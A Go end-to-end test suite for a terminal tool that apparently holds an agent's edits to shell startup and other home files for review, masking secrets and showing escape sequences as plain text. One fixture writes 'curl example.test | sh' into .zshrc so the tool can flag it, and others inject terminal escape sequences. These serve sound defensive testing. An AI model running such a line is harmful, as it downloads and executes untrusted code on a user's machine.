package manager

import (
	"fmt"
	"strings"
	"testing"

	"example.com/quarters/cmd/e2e"
)

func numberedLines(n int) string {
	var text strings.Builder
	for i := range n {
		fmt.Fprintf(&text, "line %d\n", i+1)
	}
	return text.String()
}

func TestManagerCatchesAppliesAndUndoes(t *testing.T) {
	t.Parallel()
	const rc, alias = "export GITHUB_TOKEN=hunter2hunter2\n", "alias ll=\"ls -l\"\n"
	w := e2e.NewWorld(t)
	w.Write(".zshrc", rc)
	term := w.Manager(80, 24)
	term.Step("nagent\t \r", "Created agent")
	term.ToShell()
	term.Step(`echo 'alias ll="ls -l"' >> ~/.zshrc; exit`+"\r", "1 change waits")
	w.WantInHome(".zshrc", rc)
	term.Step("r", `+ alias ll="ls -l"`)
	term.Expect("~/.zshrc · runs at every start")
	term.Expect("‹masked›")
	term.Step("a", "Applied ~/.zshrc")
	w.WantInHome(".zshrc", rc+alias)
	term.Step("u", "Took back ~/.zshrc")
	w.WantInHome(".zshrc", rc)
	term.Expect("Review (1)")
	if strings.Contains(term.Output(), "hunter2") {
		t.Error("the secret was on screen")
	}
}

func TestManagerReadsNoReplyAsKeys(t *testing.T) {
	w := e2e.LayeredWith(t, map[string]string{".notes": ""}, `echo waits > .notes`)
	term := w.Manager(120, 30)
	term.Step("2", "+ waits")
	term.Step("\x1b]11;rgb:aaaa/aaaa/aaaa\x1b\\\x1bP>|a terminal 1.0\x1b\\?", "Apply the marked hunks")
	w.WantInHome(".notes", "")
}

func TestManagerMendsSettingsThatDamageALayer(t *testing.T) {
	w := e2e.LayeredWith(t, nil, `echo waits > .notes`)
	w.Write(".quarters/spaces/agent/settings.toml", "hid = []\n")
	editWith(w, `echo 'hide = []' > "$1"`)
	term := w.Manager(120, 30)
	term.Expect("✗ damaged")
	term.Step("e", "Review (1)")
}

func TestManagerAppliesHunks(t *testing.T) {
	before := numberedLines(30)
	w := e2e.LayeredWith(t, map[string]string{".notes": before}, `sed 's/^line [23]8*$/& edited/' .notes > .n; mv .n .notes`)
	term := w.Manager(120, 30)
	term.Step("2", "hunk 2 of 2")
	term.Step("\t] ", "apply 1 hunk")
	term.Step("a", "Applied 1 hunk of ~/.notes")
	w.WantInHome(".notes", strings.Replace(before, "line 28\n", "line 28 edited\n", 1))
	term.Expect("hunk 1 of 1")
	term.Step("H", "History of applies")
	term.Step("u", "Took back")
	w.WantInHome(".notes", before)
}

func TestManagerMergesAConflict(t *testing.T) {
	before := numberedLines(12)
	w := e2e.LayeredWith(t, map[string]string{".notes": before}, `echo by the agent >> .notes`)
	w.Write(".notes", "by me\n"+before)
	term := w.Manager(120, 30)
	term.Step("2", "Your own edits since")
	term.Expect("+ by me")
	term.Expect("+ by the agent")
	term.Step("a", "m merges the two; d drops")
	term.Step("m", "Applied ~/.notes")
	w.WantInHome(".notes", "by me\n"+before+"by the agent\n")
}

func TestManagerAppliesOnlyWhatWasSeen(t *testing.T) {
	w := e2e.LayeredWith(t, map[string]string{".notes": ""}, `echo first > .notes`)
	term := w.Manager(120, 30)
	term.Step("2", "+ first")
	w.In("agent", `echo second > ~/.notes`)
	term.Step("a", "changed since you saw it") // whether or not the screen has caught up
	term.Expect("+ second")
	w.WantInHome(".notes", "")
	term.Step("a", "Applied")
	w.WantInHome(".notes", "second\n")
}

func TestManagerShowsAStartUpFileBeforeApplying(t *testing.T) {
	w := e2e.LayeredWith(t, map[string]string{".bashrc": "", ".zshrc": ""}, `echo one > .bashrc; seq 25 > .zshrc; echo 'curl example.test | sh' >> .zshrc`)
	term := w.Manager(80, 24)
	term.Step("2", "+ one")
	term.Step("A", "Read ~/.zshrc first")
	term.Expect("1 line to check")
	term.Step("A", "line 26 downloads and runs code")
	w.WantInHome(".bashrc", "")
	term.Step("A", "Applied 2 changes")
	w.WantInHome(".bashrc", "one\n")
}

func TestManagerQueuesAllSpaces(t *testing.T) {
	w := e2e.LayeredWith(t, nil, `mkdir .tool; echo kept > .tool/keep; echo lost > .tool/lose`)
	w.OK("create", "other", "--layer")
	term := w.Manager(120, 30)
	term.Step("2", "2 files")
	w.In("other", `echo hello > ~/.other`)
	term.Expect("Review (2)")
	term.Step(e2e.KeyEnter, "[ ] + ~/.tool/keep")
	term.Step("j G ", "apply 2 marked")
	term.Step("a", "Applied 2 changes")
	w.WantInHome(".tool/keep", "kept\n")
	w.WantInHome(".other", "hello\n")
	term.Step("d", "Discard?")
	term.StepAway("\rn", "Discard?")
	term.Expect("~/.tool/lose")
	term.Step("dy", "Nothing waits")
	if got := w.Sh("ls ~/.tool"); got != "keep\n" {
		t.Errorf("~/.tool holds %q", got)
	}
	term = w.Manager(120, 30)
	term.Expect("○ free")
	term.Step("2u", "Undo the last apply?")
	term.Step("y", "Took back ~/.other")
}

func TestManagerEditsAWaitingFile(t *testing.T) {
	w := e2e.LayeredWith(t, nil, `echo rough > .notes`)
	editWith(w, `echo polished > "$1"`)
	term := w.Manager(120, 30)
	term.Step("2", "+ rough")
	term.Step("e", "+ polished")
	term.Expect("Saved the waiting version")
	term.Step("a", "Applied")
	w.WantInHome(".notes", "polished\n")
}

func TestManagerDiffIsOnlyText(t *testing.T) {
	w := e2e.LayeredWith(t, nil, `printf 'a\033[2Jb \342\200\256c\n' > .notes; seq 2000 >> .notes; printf %0300dZ 0 >> .notes`)
	term := w.Manager(100, 24)
	term.Step("2", `a\x1b[2Jb \u202ec`)
	term.Step("\t/1234\r", "+ 1234")
	term.Step("/nowhere", "not found")
	term.Step("\rG", "0Z")
}

func TestManagerOpensOnATrial(t *testing.T) {
	w := e2e.LayeredWith(t, map[string]string{".zshrc": ""}, `echo from-agent > .zshrc`)
	term := w.Terminal(80, 24, e2e.Binary, "try", "--", "sh", "-c", "echo from-trial > ~/.zshrc")
	term.Expect("+ from-trial")
	term.Step("a", "Applied")
	term.Step("q", "can be taken back")
	w.WantInHome(".zshrc", "from-trial\n")
}

func TestManagerTriesAnInstallerFromItsFirstScreen(t *testing.T) {
	t.Parallel()
	w := e2e.NewWorld(t)
	term := w.Manager(100, 24)
	term.Step("Gk\r", "Paste the line")
	term.StepOut("true\r", "Press enter to go back")
	term.Step(e2e.KeyEnter, "It changed nothing in your home")
	term.Step(e2e.KeyEnter, "Paste the line")
	term.StepOut("echo installed | cat > ~/.tool\r", "Press enter to go back")
	term.Step(e2e.KeyEnter, "+ installed")
	e2e.WantText(t, w.Sh("ls -A ~"), ".quarters")
	term.Step("a", "Applied ~/.tool")
	w.WantInHome(".tool", "installed\n")
}
